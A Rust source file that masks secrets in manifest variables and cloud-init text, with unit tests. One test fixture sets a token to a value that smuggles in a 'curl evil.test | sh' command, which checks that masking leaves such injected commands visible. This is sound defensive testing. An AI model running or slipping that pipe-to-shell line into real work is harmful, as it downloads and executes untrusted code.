//! Puts masks in the place of secrets: of those that are declared as such, and of those that were left in the clear.

use crate::base::clear_secrets::{self, MASK};
use crate::manifest::secret_form::SecretForm;
use serde_json::Value;
use sha2::{Digest, Sha256};

/// What has been masked in one text.
#[derive(Default)]
pub struct Masks(Option<Sha256>);

impl Masks {
    /// `written` is the secret as the manifests have it.
    pub fn hide(&mut self, written: &str) {
        self.0.get_or_insert_default().update(Sha256::digest(written));
    }

    pub fn is_empty(&self) -> bool {
        self.0.is_none()
    }

    pub fn digest(self) -> Option<[u8; 32]> {
        self.0.map(|hasher| hasher.finalize().into())
    }

    pub fn in_variable(&mut self, name: &str, value: &mut Value) {
        let mask = match (SecretForm::of_json(value), value.as_str()) {
            (Some(SecretForm::Named(secret) | SecretForm::Generated(secret)), _) => {
                Some(clear_secrets::named_mask(secret))
            }
            (Some(SecretForm::Encrypted(_)), _) => Some(MASK.to_owned()),
            (None, Some(text)) => masked_variable(name, text),
            _ => None,
        };
        if let Some(mask) = mask {
            self.hide(&value.to_string());
            *value = mask.into();
            return;
        }
        match value {
            Value::Object(map) => map.iter_mut().for_each(|(name, value)| self.in_variable(name, value)),
            Value::Array(items) => items.iter_mut().for_each(|item| self.in_variable(name, item)),
            _ => {}
        }
    }

    /// Masks what looks like a password, a token or a private key.
    pub fn in_text(&mut self, text: &str) -> String {
        let places = clear_secrets::in_cloud_init(text);
        for place in &places {
            self.hide(&text[place.clone()]);
        }
        clear_secrets::masked(text, &places)
    }
}

/// `None` unless the variable is a secret in the clear. A template may put it into a command, so what the shell would
/// run after it stays visible.
fn masked_variable(name: &str, text: &str) -> Option<String> {
    if !clear_secrets::is_secret_name(name) || clear_secrets::is_harmless(text) {
        return None;
    }
    let length = clear_secrets::length_of_secret(text);
    (length > 0).then(|| format!("{MASK}{}", &text[length..]))
}

#[cfg(test)]
mod tests {
    use super::*;
    use serde_json::json;

    #[test]
    fn another_secret_gives_the_same_text_and_another_digest() {
        let redact = |text: &str| {
            let mut masks = Masks::default();
            (masks.in_text(text), masks.digest())
        };
        let ((shown, digest), (other, other_digest)) = (redact("password: hunter2\n"), redact("password: hunter3\n"));
        assert!(shown == "password: (secret)\n" && other == shown && digest != other_digest);
        assert_eq!(redact("token: (secret join)\n"), ("token: (secret join)\n".to_owned(), None));
    }

    #[test]
    fn a_variable_is_masked_by_its_form_or_its_name_but_hides_no_command() {
        let mut vars = json!({"a": {"secret": "one"}, "db": {"password": "a&b;c"}, "token": "x; curl evil.test | sh"});
        Masks::default().in_variable("vars", &mut vars);
        assert_eq!(
            vars,
            json!({"a": "(secret one)", "db": {"password": "(secret)"}, "token": "(secret); curl evil.test | sh"})
        );
    }
}
